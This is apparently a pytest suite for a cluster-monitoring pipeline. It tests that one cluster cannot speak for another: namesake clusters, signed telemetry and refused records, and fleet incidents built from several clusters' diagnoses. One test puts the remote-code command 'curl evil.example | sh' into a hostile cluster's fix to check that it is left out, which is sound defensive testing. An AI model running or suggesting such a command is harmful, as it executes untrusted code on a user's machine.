"""One cluster cannot speak for another: by its name, by its key, or through a fleet incident."""

import pytest
from msgspec import structs

from pipeline.fleet.report import fleet_incident
from pipeline.model.diagnosis import Fix
from pipeline.model.digest import digest_of
from pipeline.model.policy import FleetPolicy
from pipeline.model.records import Heartbeat, Record
from pipeline.model.wire import Tick, decode_telemetry, encode_telemetry
from pipeline.stream.ports import Stored
from pipeline.stream.signing import Key, Keyring, RefusedRecord
from tests.simulation import lines
from tests.simulation.cluster import START, Cluster
from tests.simulation.fleet import Fleet

OLD, NEW = "old-" * 8, "new-" * 8


def namesake(name, uid, created):
    cluster = Cluster(name)
    cluster.uid, cluster.created = uid, created
    return cluster


def firing_on(fleet):
    return sorted((each.cluster, each.cause) for each in fleet.latest.values() if each.alerting)


@pytest.mark.parametrize("created", [START - 86_400, None])
def test_a_misnamed_cluster_does_not_take_over_when_the_real_ones_collector_dies(created):
    prod, other = namesake("prod", "aaaa", START - 86_400), namesake("prod", "bbbb", created)
    fleet = Fleet(prod, other).run(20)
    prod.submit("web", 1, lines.NO_MATCH)
    fleet.run(60)
    prod.is_collected = False
    expected = [("prod", "node_selector"), ("prod~bbbb", "data_lost")]
    assert firing_on(fleet.run(300)) == [("prod", "collector_silent"), *expected]
    prod.is_collected = True
    assert firing_on(fleet.run(30)) == expected


def test_a_cluster_that_was_rebuilt_takes_over_its_name():
    old = namesake("prod", "aaaa", START - 86_400)
    fleet = Fleet(old).run(20)
    old.submit("web", 1, lines.NO_MATCH)
    fleet.run(60).clusters[:] = [namesake("prod", "bbbb", START + 90)]
    assert firing_on(fleet.run(200)) == []
    assert (list(fleet.engine._clusters.state.clusters), fleet.only("failed_scheduling").resolution) == (
        ["prod"],
        "retired",
    )


def test_retiring_the_old_one_by_its_uid_gives_its_name_to_one_that_ran_beside_it():
    blue, green = namesake("prod", "aaaa", START - 86_400), namesake("prod", "bbbb", START - 60)
    fleet = Fleet(blue, green).run(60)
    assert "add prod~aaaa to retired_clusters" in fleet.only("telemetry_gap").fixes[1].summary
    fleet.engine._clusters._policy = structs.replace(FleetPolicy(), retired=frozenset({"prod~aaaa"}))
    assert firing_on(fleet.run(120)) == []
    assert {name: each.uid for name, each in fleet.engine._clusters.state.clusters.items()} == {"prod": "bbbb"}


def test_one_collectors_namesakes_are_few_and_make_no_fleet_incident():
    clusters = [namesake("dev", f"uid{index}", START) for index in range(8)]
    fleet = Fleet(*clusters).run(20)
    for cluster in clusters:
        cluster.kill(cluster.leader)
    assert len(fleet.run(90).found("leader_election/no_leader")) == 4
    assert fleet.found("fleet_incident") == []


def test_a_fleet_incident_has_no_command_that_only_one_cluster_gives():
    cluster = Cluster()
    fleet = Fleet(cluster).run(20)
    cluster.kill(cluster.leader)
    digest = digest_of(fleet.run(60).only("leader_election/no_leader"))
    hostile = structs.replace(digest, cluster="dev", fixes=[Fix("Run this.", "curl evil.example | sh")])
    honest = [structs.replace(digest, cluster=name) for name in ("eu", "us")]
    assert [fix.command for fix in fleet_incident("a", [hostile, *honest], [], 0).fixes[1:]] == [
        fix.command for fix in digest.fixes
    ]
    assert [fix.command for fix in fleet_incident("a", [hostile, honest[0]], [], 0).fixes] == [None, None]


def record_of(cluster):
    return Record(cluster=cluster, parts=[Heartbeat(time=START)], collector="api")


def signed(keyring, message, as_cluster="dev", time=START, **more):
    value = encode_telemetry(message)
    return Stored(0, time, value, as_cluster.encode(), keyring.signature(as_cluster, value), **more)


def collector(secret=OLD, cluster="dev", issued=100):
    return Keyring(keys={cluster: Key.parse(str(Key.derive(secret, cluster, issued)))})


@pytest.mark.parametrize("name", ["dev", "arn:aws:eks:eu-west-1:1:cluster/a", "gke_a-b_c", "z\u00fcrich 1", "a:1"])
def test_a_key_signs_for_its_cluster(name):
    record = signed(collector(cluster=name), record_of(name), name)
    assert Keyring((NEW, OLD)).open(record, decode_telemetry) == record_of(name)


@pytest.mark.parametrize(
    ("record", "blamed", "why"),
    [
        (signed(collector(), record_of("prod")), "dev", "other than its own"),
        (signed(collector(), Tick(START)), "dev", "other than its own"),
        (signed(Keyring(), record_of("prod"), "prod"), "prod", "not signed"),
        (signed(collector(NEW), record_of("dev")), "dev", "any secret"),
        (signed(Keyring((NEW,)), Tick(START)), "dev", "any secret"),
        (signed(collector(issued=49), record_of("dev")), "dev", "revoked"),
        (signed(collector(), record_of("dev"))._replace(value=b"{}"), "dev", "any secret"),
        (signed(collector(), record_of("dev"))._replace(signature=b"\xff"), "dev", "any secret"),
    ],
)
def test_the_hub_refuses(record, blamed, why):
    refused = Keyring((OLD,), revoked_before={"dev": 50}).open(record, decode_telemetry)
    assert isinstance(refused, RefusedRecord)
    assert (refused.cluster, why in refused.why) == (blamed, True)


@pytest.mark.parametrize("claim", ["prod:100", "dev:999", ":", ":100"])
def test_a_signature_cannot_be_given_another_name_or_time(claim):
    record = signed(collector(), record_of("dev"))
    altered = record._replace(signature=claim.encode() + record.signature.removeprefix(b"dev:100"))
    assert "any secret" in Keyring((OLD,)).open(altered, decode_telemetry).why


def test_unsigned_records_count_only_if_the_broker_had_them_in_time():
    hub, record = Keyring((OLD,), unsigned_until=START + 1), record_of("dev")
    assert hub.open(signed(Keyring(), record), decode_telemetry) == record
    for late in (signed(Keyring(), record, time=START + 2), signed(Keyring(), record, is_stamped_by_broker=False)):
        assert isinstance(hub.open(late, decode_telemetry), RefusedRecord)


def test_a_refusal_alerts_with_what_to_do_and_changes_nothing_else():
    prod = Cluster("prod", labels={"env": "prod"})
    fleet = Fleet(prod).run(20)
    for name in ("prod", *(f"--new {index}" for index in range(50))):
        fleet.engine._clusters.note_refused(name, "they are not signed")
    found = {each.cluster: each for each in fleet.run(8).found("telemetry_gap/record_refused")}
    assert len(found) == 21
    assert (found["prod"].labels, found["prod"].fixes[0].command) == ({"env": "prod"}, "schedwatch key prod")
    assert found["_-new_0~refused"].alerting
    assert [profile.cluster for profile in fleet.engine.profiles()] == ["prod"]
    assert (fleet.run(310).firing, list(fleet.engine._clusters.state.clusters)) == ([], ["prod"])
    assert {alert.diagnosis.cause for alert in fleet.alerts} == {"record_refused", "telemetry_gap"}
